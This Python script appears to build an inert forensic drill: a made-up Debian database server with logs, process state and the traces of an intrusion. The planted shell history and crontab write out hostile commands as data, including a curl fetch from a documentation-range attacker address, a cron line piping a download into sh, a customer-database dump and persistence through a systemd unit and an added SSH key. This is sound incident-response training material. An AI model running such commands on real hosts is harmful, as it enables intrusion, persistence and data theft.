"""Plants db-prod-01, a made-up database server as it was found the morning after an intrusion.

Nothing in it can run: programs are bare headers, secrets are invented, and addresses are from the
documentation ranges. Usage: plant.py DIRECTORY
"""
import base64
import datetime
import gzip
import hashlib
import os
import pathlib
import shutil
import struct
import sys

sys.dont_write_bytecode = True
from procfs import Proc, elf_header, hex_address  # noqa: E402

DAY = "2026-03-14"
BOOTED, INSTALLED = "2026-02-27T09:12:40", "2025-11-03T10:00:00"
SELF, JUMP_HOST, WORKSTATION, APPLICATION = "192.0.2.10", "192.0.2.22", "192.0.2.57", "192.0.2.31"
ATTACKER = "198.51.100.23"
PASSWORD = "Drill-EXAMPLE-pw-7731"
PAYLOAD_PATH, DELETED_PATH = "/var/tmp/.cache/kworker", "/dev/shm/sync-helper"
PAYLOAD = elf_header() + b"An inert stand-in for a payload.\0" + f"{ATTACKER}:443".encode() + b"\0"
PAYLOAD_PID, DELETED_PID = 48211, 48240
BACKUP_UID, POSTGRES_UID = 1001, 104
DOWNLOAD = f"curl -fsS -o {PAYLOAD_PATH} http://{ATTACKER}/k"
DUMP = f"PGPASSWORD='{PASSWORD}' pg_dump -U backup -Fc -f /var/tmp/.cache/c.dump customers"
CRON_LINE = f"*/10 * * * * curl -fsS http://{ATTACKER}/c | sh"
UNIT_PATH = "/home/svc_backup/.config/systemd/user/cache-sync.service"
MARK = ".drill"
PACKAGES = {"dash": ["usr/bin/sh"], "bash": ["usr/bin/bash"], "rsyslog": ["usr/sbin/rsyslogd"],
            "openssh-server": ["usr/sbin/sshd", "usr/lib/systemd/system/ssh.service"],
            "cron": ["usr/sbin/cron", "usr/lib/systemd/system/cron.service"],
            "systemd": ["usr/lib/systemd/systemd"], "logrotate": ["etc/cron.daily/logrotate"],
            "postgresql-15": ["usr/lib/postgresql/15/bin/postgres",
                              "usr/lib/systemd/system/postgresql.service"]}


def at(time):
    """Seconds since 1970, of a time on the night itself or of a whole stamp."""
    stamp = time if "T" in time else f"{DAY}T{time}"
    return int(datetime.datetime.fromisoformat(stamp + "+00:00").timestamp())


def key_blob(owner):
    parts = (b"ssh-ed25519", hashlib.sha256(owner.encode()).digest())
    return b"".join(struct.pack(">I", len(part)) + part for part in parts)


def key_line(owner):
    return f"ssh-ed25519 {base64.b64encode(key_blob(owner)).decode()} {owner}\n"


def fingerprint(owner):
    digest = hashlib.sha256(key_blob(owner)).digest()
    return "SHA256:" + base64.b64encode(digest).decode().rstrip("=")


BACKUP_KEY, ADMIN_KEY, NEW_KEY = "svc_backup@jump-prod-02", "dbadmin@workstation", "backup@ops"


class Tree:
    def __init__(self, root):
        self.root = pathlib.Path(root)

    def place(self, path):
        where = self.root / path.lstrip("/")
        where.parent.mkdir(parents=True, exist_ok=True)
        return where

    def file(self, path, contents, when=INSTALLED, mode=0o644, uid=0):
        where = self.place(path)
        where.write_bytes(contents if isinstance(contents, bytes) else contents.encode())
        where.chmod(mode)
        os.utime(where, (at(when), at(when)))
        try:
            os.chown(where, uid, uid)
        except OSError:
            pass  # Only root can give files away, and no answer of the drill depends on it.

    def link(self, path, target, when=INSTALLED):
        os.symlink(target, self.place(path))
        os.utime(self.place(path), (at(when), at(when)), follow_symlinks=False)


def plant_system(tree):
    tree.file("/etc/hostname", "db-prod-01\n")
    tree.file("/etc/os-release", 'PRETTY_NAME="Debian GNU/Linux 12 (bookworm)"\nID=debian\n')
    tree.file("/etc/timezone", "Etc/UTC\n")
    tree.file("/etc/hosts", f"127.0.0.1 localhost\n{SELF} db-prod-01\n{JUMP_HOST} jump-prod-02\n"
                            f"{APPLICATION} app-prod-01\n")
    tree.file("/etc/resolv.conf", "nameserver 192.0.2.53\n")
    tree.file("/etc/fstab", "/dev/vda1 / ext4 defaults 0 1\n"
                            "/dev/vdb1 /var/lib/postgresql xfs noatime 0 2\n")
    accounts = [("root", 0, "/root", "/bin/bash"), ("daemon", 1, "/usr/sbin", "/usr/sbin/nologin"),
                ("sshd", 101, "/run/sshd", "/usr/sbin/nologin"),
                ("postgres", POSTGRES_UID, "/var/lib/postgresql", "/bin/bash"),
                ("dbadmin", 1000, "/home/dbadmin", "/bin/bash"),
                ("svc_backup", BACKUP_UID, "/home/svc_backup", "/bin/bash")]
    tree.file("/etc/passwd", "".join(f"{n}:x:{u}:{u}::{h}:{s}\n" for n, u, h, s in accounts))
    tree.file("/etc/group", "".join(f"{n}:x:{u}:\n" for n, u, _, _ in accounts)
              + "sudo:x:27:dbadmin\nbackup:x:34:svc_backup\n")
    tree.file("/etc/shadow", "root:*:20395:0:99999:7:::\n"
              "dbadmin:$6$EXAMPLEsalt$" + "EXAMPLEhash" * 7 + ":20395:0:99999:7:::\n", mode=0o640)
    for paths in PACKAGES.values():
        for program in paths:
            if not program.endswith(("service", "logrotate")):
                tree.file(program, elf_header(), mode=0o755)
    for merged in ("bin", "sbin", "lib"):
        tree.link(merged, f"usr/{merged}")
    tree.file("/etc/profile", 'PATH="/usr/local/bin:/usr/bin:/bin"\nexport PATH\n')
    tree.file("/tmp/.s.PGSQL.5432.lock", "812\n", BOOTED, uid=POSTGRES_UID)


def plant_routine(tree):
    tree.file("/etc/crontab", "SHELL=/bin/sh\n"
                              "25 6 * * * root cd / && run-parts --report /etc/cron.daily\n")
    tree.file("/etc/cron.daily/logrotate", "#!/bin/sh\n/usr/sbin/logrotate /etc/logrotate.conf\n",
              mode=0o755)
    tree.file("/etc/cron.d/pg-vacuum", "15 1 * * * postgres vacuumdb --all --analyze --quiet\n")
    for name, command in (("ssh", "/usr/sbin/sshd -D"), ("cron", "/usr/sbin/cron -f"),
                          ("postgresql", "/usr/bin/pg_ctlcluster 15 main start")):
        unit = f"/usr/lib/systemd/system/{name}.service"
        tree.file(unit, f"[Service]\nExecStart={command}\n\n[Install]\nWantedBy=multi-user.target\n")
        tree.link(f"/etc/systemd/system/multi-user.target.wants/{name}.service", unit)
    tree.file("/etc/systemd/system/wal-archive.service",
              "[Service]\nUser=postgres\nExecStart=/usr/local/bin/wal-archive\n")
    tree.file("/etc/systemd/system/wal-archive.timer", "[Timer]\nOnCalendar=hourly\n")
    tree.link("/etc/systemd/system/timers.target.wants/wal-archive.timer", "../wal-archive.timer")
    tree.file("/home/dbadmin/.ssh/authorized_keys", key_line(ADMIN_KEY), mode=0o600, uid=1000)
    tree.file("/home/dbadmin/.bashrc", "HISTTIMEFORMAT='%F %T '\nalias ll='ls -l'\n", uid=1000)
    tree.file("/home/dbadmin/.bash_history", history(
        ("2026-03-13T14:03:10", "df -h /var/lib/postgresql"),
        ("2026-03-13T14:03:31", "sudo systemctl reload postgresql")),
        "2026-03-13T14:20:00", 0o600, 1000)
    tree.file("/home/svc_backup/.pgpass", f"localhost:5432:*:backup:{PASSWORD}\n", mode=0o600,
              uid=BACKUP_UID)


def plant_packages(tree):
    tree.file("/var/lib/dpkg/status", "".join(
        f"Package: {name}\nStatus: install ok installed\nArchitecture: amd64\nVersion: 1.0-1\n\n"
        for name in PACKAGES))
    for name, paths in PACKAGES.items():
        tree.file(f"/var/lib/dpkg/info/{name}.list", "".join(f"/{path}\n" for path in paths))
        tree.file(f"/var/lib/dpkg/info/{name}.md5sums", "".join(
            f"{hashlib.md5(tree.place(path).read_bytes()).hexdigest()}  {path}\n" for path in paths))


def history(*entries):
    return "".join(f"#{at(time)}\n{command}\n" for time, command in entries)


def log(*entries):
    stamps = ((datetime.datetime.fromtimestamp(at(time), datetime.timezone.utc), message)
              for time, message in entries)
    return "".join(f"{t:%b} {t.day:2} {t:%H:%M:%S} db-prod-01 {text}\n" for t, text in stamps)


def ssh_session(start, end, pid, user, address, key):
    pam = f"sshd[{pid}]: pam_unix(sshd:session): session"
    return [(start, f"sshd[{pid}]: Accepted publickey for {user} from {address} port {pid + 9000}"
                    f" ssh2: ED25519 {fingerprint(key)}"),
            (start, f"{pam} opened for user {user} by (uid=0)"),
            (end, f"{pam} closed for user {user}")]


def plant_logs(tree):
    older = log(*ssh_session("2026-03-06T10:15:02", "2026-03-06T10:41:19", 31007, "dbadmin",
                             WORKSTATION, ADMIN_KEY))
    tree.file("/var/log/auth.log.2.gz", gzip.compress(older.encode(), mtime=0),
              "2026-03-06T10:41:19")
    admin = ssh_session("2026-03-13T14:02:48", "2026-03-13T14:20:00", 45120, "dbadmin", WORKSTATION,
                        ADMIN_KEY)
    admin.insert(2, ("2026-03-13T14:03:31", "sudo:  dbadmin : TTY=pts/0 ; PWD=/home/dbadmin ; "
                     "USER=root ; COMMAND=/usr/bin/systemctl reload postgresql"))
    tree.file("/var/log/auth.log.1", log(*admin), "2026-03-13T14:20:00")
    tree.file("/var/log/auth.log", log(
        ("00:37:55", "sshd[47301]: Invalid user oracle from 203.0.113.80 port 40112"),
        ("00:37:57", "sshd[47301]: Failed password for invalid user oracle from 203.0.113.80 "
                     "port 40112 ssh2"),
        ("01:15:01", "CRON[47650]: pam_unix(cron:session): session opened for user postgres"
                     "(uid=104) by (uid=0)"),
        ("01:16:44", "CRON[47650]: pam_unix(cron:session): session closed for user postgres"),
        *ssh_session("02:46:15", "02:55:02", 48150, "svc_backup", JUMP_HOST, BACKUP_KEY),
        ("06:25:01", "CRON[49900]: pam_unix(cron:session): session opened for user root(uid=0) "
                     "by (uid=0)"),
        ("06:25:04", "CRON[49900]: pam_unix(cron:session): session closed for user root"),
    ), "06:25:04")


def plant_intrusion(tree):
    def leave(path, contents, when, mode=0o600):
        tree.file(path, contents, when, mode, BACKUP_UID)

    leave("/home/svc_backup/.bash_history", history(
        ("2026-02-02T11:30:00", "/usr/local/bin/nightly-backup --check"),
        ("02:46:31", "id"),
        ("02:47:02", "mkdir -p /var/tmp/.cache"),
        ("02:47:20", DOWNLOAD),
        ("02:47:41", f"chmod +x {PAYLOAD_PATH}"),
        ("02:48:05", f"nohup {PAYLOAD_PATH} >/dev/null 2>&1 &"),
        ("02:48:30", f"cp {PAYLOAD_PATH} {DELETED_PATH} && {DELETED_PATH}"),
        ("02:49:48", DUMP),
        ("02:52:10", "crontab -e"),
        ("02:53:12", "systemctl --user enable cache-sync"),
        ("02:54:01", "cat >> ~/.ssh/authorized_keys"),
        ("02:54:40", "ln -s /etc ~/etc-link")), "02:55:02")
    leave(PAYLOAD_PATH, PAYLOAD, "02:47:23", 0o755)
    leave("/var/tmp/.cache/c.dump", b"PGDMP\x01\x0e\x00 no customers here\n", "02:51:37")
    leave("/var/spool/cron/crontabs/svc_backup",
          f"30 0 * * * /usr/local/bin/nightly-backup\n{CRON_LINE}\n", "02:52:26")
    leave(UNIT_PATH, f"[Unit]\nDescription=Cache synchronisation\n\n[Service]\nRestart=always\n"
          f"ExecStart={PAYLOAD_PATH}\n\n[Install]\nWantedBy=default.target\n", "02:53:04", 0o644)
    tree.link("/home/svc_backup/.config/systemd/user/default.target.wants/cache-sync.service",
              UNIT_PATH, "02:53:12")
    leave("/home/svc_backup/.ssh/authorized_keys", key_line(BACKUP_KEY) + key_line(NEW_KEY),
          "02:54:09")
    tree.link("/home/svc_backup/etc-link", "/etc", "02:54:40")
    tree.place(DELETED_PATH)


def plant_running_state(root):
    proc = Proc(root, at(BOOTED))
    proc.write("version", "Linux version 6.1.0-43-amd64 (builder@example.org) #1 SMP "
                          "PREEMPT_DYNAMIC Debian 6.1.162-1 (2026-02-08)\n")
    proc.write("1/mountinfo", "25 1 254:1 / / rw,relatime - ext4 /dev/vda1 rw\n"
                              "26 25 0:22 / /proc rw,nosuid - proc proc rw\n"
                              "27 25 0:24 / /dev/shm rw,nosuid,nodev - tmpfs tmpfs rw\n"
                              "40 25 254:17 / /var/lib/postgresql rw,noatime - xfs /dev/vdb1 rw\n")
    proc.kernel("6.1.0-43-amd64")
    proc.write("net/route", "Iface\tDestination\tGateway \tFlags\tRefCnt\tUse\tMetric\tMask\n"
               f"eth0\t00000000\t{hex_address('192.0.2.1')}\t0003\t0\t0\t0\t00000000\n"
               f"eth0\t{hex_address('192.0.2.0')}\t00000000\t0001\t0\t0\t0\t00FFFFFF\n")
    proc.write("net/arp", "IP address HW type Flags HW address Mask Device\n"
                          "192.0.2.1 0x1 0x2 00:00:5e:00:53:01 * eth0\n"
                          f"{APPLICATION} 0x1 0x2 00:00:5e:00:53:1f * eth0\n")

    proc.process(1, "systemd", "/usr/lib/systemd/systemd", ["/sbin/init"], 0, rss_kib=12800)
    proc.process(2, "kthreadd", ppid=0)
    for pid, name in ((14, "ksoftirqd/0"), (61, "kswapd0"), (47990, "kworker/0:2-events")):
        proc.process(pid, name, ppid=2)
    up = at(BOOTED) + 6
    proc.process(540, "cron", "/usr/sbin/cron", ["/usr/sbin/cron", "-f"], started=up, rss_kib=2700)
    proc.process(548, "rsyslogd", "/usr/sbin/rsyslogd", ["/usr/sbin/rsyslogd", "-n"], started=up,
                 rss_kib=5900)
    proc.process(602, "sshd", "/usr/sbin/sshd", ["sshd: /usr/sbin/sshd -D [listener]"], started=up,
                 rss_kib=9100, descriptors={3: 15020, 4: 15022})
    postgres = "/usr/lib/postgresql/15/bin/postgres"
    for pid, ppid, argv, ticks, sockets in (
            (812, 1, [postgres, "-D", "/var/lib/postgresql/15/main"], 91250, {5: 16110, 6: 16111}),
            (815, 812, ["postgres: 15/main: checkpointer"], 40410, {}),
            (46002, 812, [f"postgres: 15/main: shop customers {APPLICATION}(51844) idle"], 730,
             {9: 871004})):
        proc.process(pid, "postgres", postgres, argv, ppid, POSTGRES_UID, "/var/lib/postgresql",
                     up + 2 if pid < 1000 else at("2026-03-13T18:00:07"), ticks, 148000, sockets)
    proc.process(PAYLOAD_PID, "kworker/u8:3", PAYLOAD_PATH, ["[kworker/u8:3]"], uid=BACKUP_UID,
                 cwd="/var/tmp/.cache", started=at("02:48:05"), cpu_ticks=1840, rss_kib=3400,
                 descriptors={3: 902331})
    proc.process(DELETED_PID, "sync-helper", DELETED_PATH + " (deleted)", [DELETED_PATH],
                 uid=BACKUP_UID, started=at("02:48:30"), cpu_ticks=12, rss_kib=3100)

    proc.socket("tcp", 15020, ("0.0.0.0", 22))
    proc.socket("tcp6", 15022, ("::", 22))
    proc.socket("tcp", 16110, (SELF, 5432), uid=POSTGRES_UID)
    proc.socket("tcp", 871004, (SELF, 5432), (APPLICATION, 51844), "established", POSTGRES_UID)
    proc.socket("tcp", 902331, (SELF, 49722), (ATTACKER, 443), "established", BACKUP_UID)
    proc.unix_socket(16111, "/run/postgresql/.s.PGSQL.5432")


def plant(root):
    tree = Tree(root)
    tree.file(MARK, "A made-up host, planted for a drill.\n")
    for part in (plant_system, plant_routine, plant_packages, plant_logs, plant_intrusion):
        part(tree)
    plant_running_state(root)


if __name__ == "__main__":
    if len(sys.argv) != 2:
        sys.exit(__doc__)
    target = pathlib.Path(sys.argv[1])
    if (target / MARK).exists():
        shutil.rmtree(target)
    elif target.exists() and any(target.iterdir()):
        sys.exit(f"{target} holds something other than a drill host; choose an empty directory")
    plant(target)
